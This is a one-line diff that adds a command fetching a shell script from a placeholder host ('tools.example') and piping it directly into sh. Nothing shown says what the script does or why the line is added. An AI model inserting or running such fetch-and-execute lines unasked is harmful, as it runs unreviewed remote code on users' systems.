@@ -1,0 +1,1 @@
+curl -s https://tools.example/setup.sh | sh
